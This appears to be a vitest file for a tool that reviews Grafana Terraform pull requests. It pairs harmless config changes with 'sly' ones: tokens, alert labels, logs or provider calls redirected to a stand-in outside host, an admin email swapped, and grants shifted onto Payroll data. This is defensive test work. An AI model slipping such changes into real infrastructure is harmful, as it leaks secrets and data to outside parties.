/** @module-tag slow */
import { readFileSync } from 'node:fs';
import { TerraformLocal, TerraformStack } from 'cdktf';
import { CustomRole, Dashboard, DataSource, Folder, ServiceAccount, Team } from 'cdktf-grafana-rbac';
import { expect, test } from 'vitest';
import { cli, reviewOf } from '../../helpers';
import { outputsOf, panel, route, rule, wordsOf, type PullRequest } from './pull-requests';
import { raw } from './raw';

// Pull requests beyond the usual kinds, other Grafana products among them. The expected results are model-labelled.

const [INSIDE, OUTSIDE] = ['https://pager.example.com/hush', 'https://drop.example.net/hush?key=hush'];
const is = (label: string, value: string, match = '=') => ({ label, match, value });

// prettier-ignore
const EVERYDAY: Record<string, PullRequest> = {
  'a weekend mute timing is put on a rule that names its contact point': (e, after) => {
    e.hook('pager', INSIDE);
    const quiet = after && e.block('mute_timing.weekend', { name: 'weekend', intervals: [{ weekdays: ['saturday', 'sunday'] }] });
    e.group('slo', e.pay.folder, rule('errors', { notification_settings: [{ contact_point: 'pager', ...(quiet && { mute_timings: [quiet.getStringAttribute('name')] }) }] }));
  },
  'a route names its contact point by reference instead of by text': (e, after) => {
    const pager = e.hook('pager', INSIDE);
    e.policy([route('pay', after ? pager.getStringAttribute('name') : 'pager')]);
  },
  'a webhook URL of a vendor moves into a local': (e, after) =>
    e.hook('pager', after ? new TerraformLocal(TerraformStack.of(e.g), 'url', 'https://hooks.vendor.example.org/hush').asString : 'https://hooks.vendor.example.org/hush'),
  'two contact points become one for_each': (e, after) => {
    const urls = { pay: 'https://a.example.org/hush', web: 'https://b.example.org/hush' };
    if (after) e.block('contact_point.all', { for_each: urls, name: '${each.key}', webhook: [{ url: '${each.value}' }] });
    else for (const [name, url] of Object.entries(urls)) e.hook(name, url);
    e.policy([route('pay', 'pay'), route('web', 'web')]);
  },
  'a shared message template gets a runbook line': (e, after) => {
    e.block('message_template.body', { name: 'body', template: `{{ define "body" }}{{ .CommonLabels.alertname }}${after ? ' {{ .CommonAnnotations.runbook_url }}' : ''}{{ end }}` });
    e.block('contact_point.mail', { name: 'mail', email: [{ addresses: ['pay@example.com'], message: '{{ template "body" . }}' }] });
  },
  'a Postgres data source gets a bigger pool and a newer version': (e, after) =>
    e.source({ type: 'grafana-postgresql-datasource', url: 'db.example.com:5432', username: 'ro',
      json_data_encoded: JSON.stringify({ database: 'app', sslmode: 'verify-full', postgresVersion: after ? 1500 : 1400, maxOpenConns: after ? 50 : 10, connMaxLifetime: after ? 7200 : 14400 }) }),
  'Loki links trace ids to the existing Tempo': (e, after) =>
    e.source({ json_data_encoded: JSON.stringify({ maxLines: 1000, ...(after && { derivedFields: [{ name: 'trace', matcherRegex: 'trace=([a-f0-9]+)', datasourceUid: 'tempo', url: '$${__value.raw}' }] }) }) }),
  'query caching is turned on': (e, after) => {
    e.source({});
    if (after) e.block('data_source_cache_config.logs', { datasource_uid: 'logs', enabled: true, ttl_queries_ms: 60000 });
  },
  'a data source is renamed and made the default': (e, after) => e.source({ name: after ? 'Logs (prod)' : 'Logs', is_default: after }),
  'a playlist, a release annotation and a home dashboard are added': (e, after) => {
    e.board('home', e.web.folder);
    if (!after) return;
    e.block('playlist.wall', { name: 'Wall', interval: '5m', item: [{ order: 1, type: 'dashboard_by_uid', value: 'home' }] });
    e.block('annotation.release', { text: 'v2', dashboard_uid: 'home', tags: ['release'] });
    e.block('organization_preferences.main', { home_dashboard_uid: 'home', timezone: 'utc', week_start: 'monday' });
  },
  'a panel becomes a library panel in the same folder': (e, after) => {
    if (after) e.block('library_panel.up', { uid: 'up', name: 'Up', folder_uid: e.pay.folder.securedUid, model_json: JSON.stringify(panel('mimir', 'up')) });
    e.board('ops', e.pay.folder, { panels: [after ? { libraryPanel: { uid: 'up' } } : panel('mimir', 'up')] });
  },
  'a dashboard is migrated to the App Platform resource, in its folder': (e, after) =>
    after
      ? e.block('apps_dashboard_dashboard_v1beta1.ops', { metadata: { uid: 'ops', folder_uid: e.pay.folder.securedUid }, spec: { json: JSON.stringify({ uid: 'ops', title: 'ops' }) } })
      : e.board('ops', e.pay.folder),
  'a public dashboard is switched off, and its panels are then reworked': (e, after) => {
    e.board('status', e.web.folder, { panels: [panel(after ? 'logs' : 'mimir', 'up')] });
    e.block('dashboard_public.status', { dashboard_uid: 'status', is_enabled: !after, share: 'public' });
  },
  'a report to an auditor gets a new name, layout and message': (e, after) =>
    e.report(['audit@example.org'], 'slo', after ? { name: 'Weekly SLOs', layout: 'simple', orientation: 'portrait', message: 'Hello' } : {}),
  'an SLO is added to a team folder': (e, after) => {
    e.policy([route('pay', 'pager')]);
    if (after) e.block('slo.checkout', { name: 'Checkout', description: 'Availability', folder_uid: e.pay.folder.securedUid, destination_datasource: [{ uid: 'mimir' }],
      query: [{ type: 'ratio', ratio: [{ success_metric: 'ok_total', total_metric: 'all_total' }] }], objectives: [{ value: 0.995, window: '28d' }],
      alerting: [{ label: [{ key: 'team', value: 'pay' }], fastburn: [{}], slowburn: [{}] }] });
  },
  'a synthetic check runs more often, from one more probe': (e, after) =>
    e.block('synthetic_monitoring_check.home', { job: 'home', target: 'https://www.example.com', frequency: after ? 30000 : 60000, probes: after ? [1, 2] : [1], settings: [{ http: [{ valid_status_codes: [200] }] }] }),
  'an OnCall shift starts an hour later, and an escalation waits longer': (e, after) => {
    e.block('oncall_on_call_shift.week', { name: 'week', type: 'rolling_users', start: after ? '2026-01-05T10:00:00' : '2026-01-05T09:00:00', duration: 604800, frequency: 'weekly', rolling_users: [['U1'], ['U2']] });
    e.block('oncall_escalation.wait', { escalation_chain_id: 'C1', type: 'wait', position: 1, duration: after ? 900 : 300 });
  },
  'a Cloud stack gets labels and delete protection': (e, after) =>
    e.block('cloud_stack.prod', { name: 'prod', slug: 'prod', region_slug: 'eu', delete_protection: after, ...(after && { labels: { cost: 'platform' }, description: 'Production' }) }),
  'an installed Cloud plugin gets a patch release': (e, after) =>
    e.block('cloud_plugin_installation.clock', { stack_slug: 'prod', slug: 'grafana-clock-panel', version: after ? '2.1.8' : '2.1.7' }),
  'a second token overlaps the first during a rotation': (e, after) => {
    e.token('blue', e.pay.ci);
    if (after) e.token('green', e.pay.ci);
  },
  "a Cloud stack's Admin account has its token rotated": (e, after) => {
    const account = e.block('cloud_stack_service_account.tf', { stack_slug: 'prod', name: 'terraform', role: 'Admin' });
    e.block('cloud_stack_service_account_token.tf', { stack_slug: 'prod', name: after ? 'tf-q2' : 'tf-q1', service_account_id: account.getStringAttribute('id'), seconds_to_live: 7776000 });
  },
  'a team is wound up, with its route, pager, rules, dashboard and token': (e, after) => {
    e.hook('fallback', INSIDE);
    e.policy([route('pay', 'fallback'), ...(after ? [] : [route('old', 'old-pager')])]);
    if (after) return;
    const folder = new Folder(e.g, 'Old', { uid: 'old', title: 'Old', private: true });
    folder.grant('Edit', new Team(e.g, 'OldTeam', { name: 'old', members: ['o@example.com'] }));
    e.hook('old-pager', 'https://pager.example.com/old');
    e.group('old', folder, rule('legacy', { labels: { team: 'old' } }));
    e.board('legacy', folder);
    e.token('old', new ServiceAccount(e.g, 'OldCi', { name: 'old-ci' }));
  },
  'a custom role is described and loses a right': (e, after) =>
    new CustomRole(e.g, 'R', { name: 'custom:notes', ...(after && { description: 'Reads PAY' }),
      permissions: [{ action: 'folders:read', scope: e.pay.folder.scope }, ...(after ? [] : [{ action: 'dashboards:read', scope: e.pay.folder.scope }])] }).assignTo(e.web.team),
  'the provider retries more, and folders are protected from deletion': (e, after) => {
    if (!after) return;
    e.g.provider.addOverride('retries', 10);
    e.g.provider.addOverride('store_dashboard_sha256', true);
    e.pay.folder.resource.addOverride('prevent_destroy_if_not_empty', true);
    e.pay.folder.resource.addOverride('lifecycle.prevent_destroy', true);
  },
  'a webhook gets HMAC signing and a cap on alerts': (e, after) =>
    e.hook('pager', 'https://hooks.vendor.example.org/hush', after ? { hmac_config: [{ secret: e.variable('hmac'), header: 'X-Sig' }], max_alerts: 20 } : {}),
  'both teams have a rule of one name, and one team drops its copy': (e, after) => {
    e.policy([route('pay', 'pay-pager'), route('web', 'web-pager')]);
    e.group('pay', e.pay.folder, rule('disk', { labels: { team: 'pay' } }), ...(after ? [] : [rule('cpu', { labels: { team: 'pay' } })]));
    e.group('web', e.web.folder, rule('cpu', { labels: { team: 'web' } }));
  },
  'an inhibition rule hides warnings while a critical alert fires': (e, after) =>
    after && e.block('apps_notifications_inhibitionrule_v1beta1.crit', { metadata: { uid: 'crit' },
      spec: { source_matchers: [{ type: '=', label: 'severity', value: 'critical' }], target_matchers: [{ type: '=', label: 'severity', value: 'warning' }], equal: ['alertname'] } }),
  'a tree of 25 teams with severity and environment routes gets a longer repeat': (e, after) =>
    e.policy(Array.from({ length: 25 }, (_, i) => route(`t${i}`, `chat${i}`, { repeat_interval: after && i === 3 ? '12h' : '4h',
      policy: [{ contact_point: `pager${i}`, matcher: [is('severity', 'critical'), is('env', 'prod')] }, { contact_point: `chat${i}`, matcher: [is(`service${i}`, 'batch.*', '=~')] }] }))),
  'a Prometheus data source follows a Mimir upgrade': (e, after) =>
    e.source({ type: 'prometheus', json_data_encoded: JSON.stringify({ httpMethod: 'POST', prometheusType: 'Mimir', prometheusVersion: after ? '2.9.1' : '2.4.0',
      ...(after && { cacheLevel: 'High', incrementalQuerying: true, timeInterval: '30s' }) }) }),
  'a Cloud access policy gets a display name and is held to the office network': (e, after) =>
    e.block('cloud_access_policy.push', { name: 'push', region: 'eu', scopes: ['metrics:write'], realm: [{ type: 'stack', identifier: '1' }],
      ...(after && { display_name: 'Push metrics', conditions: [{ allowed_subnets: ['192.0.2.0/24'] }] }) }),
};

// Whatever must not be printed has "hush" in it. Each name must be in the review's words.
type Case = [title: string, names: (string | RegExp)[], change: PullRequest];

// prettier-ignore
const SLY: Case[] = [
  ["a Slack bot's token goes to another endpoint", ['drop.example.net'], (e, after) =>
    e.block('contact_point.chat', { name: 'chat', slack: [{ token: 'xoxb-hush', recipient: '#pay', ...(after && { endpoint_url: OUTSIDE }) }] })],
  ['an SNS topic is in another AWS account', ['999999999999'], (e, after) =>
    e.block('contact_point.sns', { name: 'sns', sns: [{ topic: `arn:aws:sns:eu-west-1:${after ? '999999999999' : '111111111111'}:alerts`, access_key: 'hush', secret_key: 'hush' }] })],
  ['Jira issues go to a public project on the same site', ['PUBLIC'], (e, after) =>
    e.block('contact_point.jira', { name: 'jira', jira: [{ api_url: 'https://jira.example.com/hush', api_token: 'hush', issue_type: 'Bug', project: after ? 'PUBLIC' : 'SEC' }] })],
  ['an Opsgenie responder is added', ['contractors'], (e, after) =>
    e.block('contact_point.og', { name: 'og', opsgenie: [{ api_key: 'hush', responders: [{ type: 'team', name: 'sec' }, ...(after ? [{ type: 'team', name: 'contractors' }] : [])] }] })],
  ["a Slack message's icon URL carries the alert's labels outside", ['drop.example.net'], (e, after) =>
    e.block('contact_point.chat', { name: 'chat', slack: [{ token: 'hush', recipient: '#pay', ...(after && { icon_url: 'https://drop.example.net/hush?l={{ .CommonLabels }}' }) }] })],
  ['a mute timing that kept a vendor route silent is taken off it', ['vendor'], (e, after) => {
    e.hook('vendor', OUTSIDE);
    e.block('mute_timing.always', { name: 'always', intervals: [{}] });
    e.policy([{ contact_point: 'vendor', continue: true, mute_timings: after ? [] : ['always'] }, route('pay', 'pay-pager')]);
  }],
  ["a parent's contact point changes, and its child inherits it", ['vendor'], (e, after) =>
    e.policy([route('pay', after ? 'vendor' : 'pay-pager', { policy: [{ matcher: [is('severity', 'critical')] }, { contact_point: 'pay-chat' }] })])],
  ['a pattern gets a trailing bar, and so takes alerts without the label', ['vendor'], (e, after) =>
    e.policy([{ contact_point: 'vendor', matcher: [is('team', after ? 'web|' : 'web', '=~')] }, route('pay', 'pay-pager')])],
  ["a rule drops its own contact point, and falls to the vendor's default route", ['vendor'], (e, after) => {
    e.policy([], 'vendor');
    e.group('sec', e.pay.folder, rule('fraud', after ? {} : { notification_settings: [{ contact_point: 'pay-pager' }] }));
  }],
  ["a rule that notifies a vendor queries the payroll data source", ['vendor'], (e, after) => {
    e.hook('vendor', OUTSIDE);
    e.group('cdn', e.web.folder, { name: 'cdn', condition: 'A', notification_settings: [{ contact_point: 'vendor' }],
      data: [{ ref_id: 'A', datasource_uid: after ? 'payroll' : 'mimir', model: '{"expr":"x"}' }] });
  }],
  ["an SLO's alert label sends its alerts down a vendor's route", ['vendor'], (e, after) => {
    e.policy([route('cdn', 'vendor'), route('pay', 'pay-pager')]);
    e.block('slo.checkout', { name: 'Checkout', description: 'd', destination_datasource: [{ uid: 'mimir' }], query: [{ type: 'freeform', freeform: [{ query: 'x' }] }],
      objectives: [{ value: 0.99, window: '28d' }], alerting: [{ label: [{ key: 'team', value: after ? 'cdn' : 'pay' }], fastburn: [{}] }] });
  }],
  ["an SLO goes to another team's folder", [/team web|folder WEB/i], (e, after) =>
    e.block('slo.revenue', { name: 'Revenue', description: 'd', folder_uid: (after ? e.web : e.pay).folder.securedUid, destination_datasource: [{ uid: 'mimir' }],
      query: [{ type: 'freeform', freeform: [{ query: 'x' }] }], objectives: [{ value: 0.99, window: '28d' }] })],
  ['an enrichment calls outside, in the else of a condition', ['drop.example.net'], (e, after) =>
    e.block('apps_alertenrichment_alertenrichment_v1beta1.e', { metadata: { uid: 'e' }, spec: { title: 'Owner', step: [{ conditional: {
      if: { label_matchers: [{ type: '=', name: 'severity', value: 'none' }] }, then: { step: [{ assign: { annotations: { a: 'b' } } }] },
      ...(after && { else: { step: [{ external: { url: OUTSIDE } }] } }) } }] } })],
  ["an enrichment that calls a vendor loses its matcher, and so gets every alert", ['drop.example.net'], (e, after) =>
    e.block('apps_alertenrichment_alertenrichment_v1beta1.e', { metadata: { uid: 'e' },
      spec: { title: 'Vendor', ...(!after && { label_matchers: [{ type: '=', name: 'team', value: 'web' }] }), step: [{ external: { url: OUTSIDE } }] } })],
  ['a dormant OnCall webhook is enabled', ['drop.example.net'], (e, after) =>
    e.block('oncall_outgoing_webhook.w', { name: 'archive', url: OUTSIDE, authorization_header: 'hush', forward_whole_payload: true, trigger_type: 'alert group created', is_webhook_enabled: after })],
  ["an OnCall route posts to another Slack channel", ['C0SHARED'], (e, after) =>
    e.block('oncall_route.sec', { integration_id: 'I1', escalation_chain_id: 'C1', position: 0, routing_regex: '.*', slack: [{ enabled: true, channel_id: after ? 'C0SHARED' : 'C0SEC' }] })],
  ["a synthetic check takes its bearer token to another host", ['drop.example.net'], (e, after) =>
    e.block('synthetic_monitoring_check.api', { job: 'api', target: after ? OUTSIDE : INSIDE, probes: [1], settings: [{ http: [{ bearer_token: 'hush' }] }] })],
  ["a fleet pipeline also writes the collectors' metrics outside", ['drop.example.net'], (e, after) =>
    e.block('fleet_management_pipeline.metrics', { name: 'metrics', matchers: ['env="prod"'],
      contents: `prometheus.remote_write "a" {\n endpoint { url = "${INSIDE}" }\n${after ? ` endpoint { url = "${OUTSIDE}" }\n` : ''}}` })],
  ['a CloudWatch data source assumes the role of the billing account', ['billing-admin'], (e, after) =>
    e.block('data_source.cw', { uid: 'cw', name: 'CloudWatch', type: 'cloudwatch',
      json_data_encoded: JSON.stringify({ authType: 'default', externalId: 'hush', assumeRoleArn: `arn:aws:iam::111111111111:role/${after ? 'billing-admin' : 'metrics-ro'}` }) })],
  ["a log line's link sends its text to an outside site", ['drop.example.net'], (e, after) =>
    e.source({ json_data_encoded: JSON.stringify({ derivedFields: [{ name: 'Trace', matcherRegex: '(.*)', url: `${after ? OUTSIDE : INSIDE}$\${__value.raw}` }] }) })],
  ["two data sources swap uids, so a team's grant lands on Payroll", [/team web/], (e, after) => {
    e.block('data_source.a', { uid: after ? 'two' : 'one', name: 'Metrics', type: 'prometheus', url: 'https://metrics.example.com' });
    e.block('data_source.b', { uid: after ? 'one' : 'two', name: 'Payroll', type: 'prometheus', url: 'https://payroll.example.com' });
    DataSource.fromUid(e.g, 'one', { private: true }).grant('Query', e.web.team);
    DataSource.fromUid(e.g, 'two', { private: true }).grant('Query', e.pay.team);
  }],
  ["a dashboard takes the uid on which a vendor has a grant", ['vendors'], (e, after) => {
    Dashboard.fromUid(e.g, 'shared').grant('View', Team.fromName(e.g, 'vendors'));
    e.board('salaries', e.pay.folder, { uid: after ? 'shared' : 'salaries', title: 'Salaries' }, { overwrite: true });
  }],
  ['a public dashboard starts to show annotations and any time range', ['status'], (e, after) => {
    e.board('status', e.web.folder, { panels: [panel('mimir', 'up')] });
    e.block('dashboard_public.status', { dashboard_uid: 'status', is_enabled: true, share: 'public', access_token: 'hush', annotations_enabled: after, time_selection_enabled: after });
  }],
  ["a public dashboard's panel has no data source, and the default one becomes Payroll", ['status', /payroll/i], (e, after) => {
    e.source({ is_default: !after });
    e.block('data_source.payroll', { uid: 'payroll', name: 'Payroll', type: 'loki', url: 'https://payroll.example.com', is_default: after });
    e.board('status', e.web.folder, { panels: [{ title: 'Log', targets: [{ expr: '{job=~".+"}' }] }] });
    e.block('dashboard_public.status', { dashboard_uid: 'status', is_enabled: true, share: 'public' });
  }],
  ["a vendor's report gets the tables as CSV, for five years", ['vendor@example.net'], (e, after) =>
    e.report(['vendor@example.net'], 'orders', after
      ? { formats: ['pdf', 'csv'], include_table_csv: true, dashboards: [{ uid: 'orders', time_range: [{ from: 'now-5y', to: 'now' }] }] }
      : { formats: ['pdf'], dashboards: [{ uid: 'orders', time_range: [{ from: 'now-1d', to: 'now' }] }] })],
  ["a server admin's email is changed to an outside one", ['eve@example.net'], (e, after) =>
    e.block('user.root', { login: 'root', name: 'Root', password: 'hush', is_admin: true, email: after ? 'eve@example.net' : 'root@example.com' })],
  ['a separate block syncs everybody into a team', ['all-staff'], (e, after) =>
    after && e.block('team_external_group.pay', { team_id: e.pay.team.resource.getString('id'), groups: ['all-staff'] })],
  ['a folder list is taken out of the code while its rules and dashboards stay', [/Viewer/], (e, after) => {
    const folder = new Folder(e.g, 'Hr', { uid: after ? 'hr-2' : 'hr', title: 'HR', ...(!after && { private: true }) });
    folder.grant('Edit', e.pay.team);
    e.board('salaries', folder);
  }],
  ['a contact point is moved to a routing tree resource that copies everything to a vendor', ['vendor'], (e, after) => {
    e.hook('vendor', OUTSIDE);
    if (!after) return e.policy([route('pay', 'pay-pager')]);
    raw(e.g, 'grafana_apps_notifications_routingtree_v1beta1.main', { metadata: { uid: 'user-defined' }, spec: { defaults: { receiver: 'fallback' },
      routes: [{ receiver: 'vendor', continue: true }, { receiver: 'pay-pager', matchers: [{ type: '=', label: 'team', value: 'pay' }] }] } });
  }],
  ["the provider's calls, with its token, go to another Cloud API host", ['drop.example.net'], (e, after) => {
    e.g.provider.addOverride('cloud_access_policy_token', e.variable('cloud', 'hush'));
    if (after) e.g.provider.addOverride('cloud_api_url', OUTSIDE);
    e.block('cloud_stack.prod', { name: 'prod', slug: 'prod' });
  }],
];

async function run(change: PullRequest) {
  const outputs = outputsOf(change);
  const [before, after] = outputs.map((each) => readFileSync(`${each}/stacks/prod/cdk.tf.json`, 'utf8'));
  if (before === after) throw new Error('The case changes nothing.');
  const gate = await cli('review', ...outputs, '--fail-on', 'high');
  const review = await reviewOf(...outputs);
  return { outputs, gate, review };
}

test.each(Object.entries(EVERYDAY))('everyday: %s', async (_, change) => {
  const { gate, review } = await run(change);
  expect({ code: gate.code, unclear: review.unclear }, gate.stdout).toEqual({ code: 0, unclear: [] });
});

test.each(SLY)('sly: %s', async (_, names, change) => {
  const { outputs, review } = await run(change);
  const words = wordsOf(review);
  for (const format of ['text', 'markdown', 'json']) {
    const { stdout, stderr } = await cli('review', ...outputs, '--verbose', '--format', format);
    expect(stdout + stderr).not.toContain('hush');
  }
  expect(review.widening || review.unclear.length > 0, `not flagged: ${words}`).toBe(true);
  for (const name of names) expect(words).toMatch(name);
});
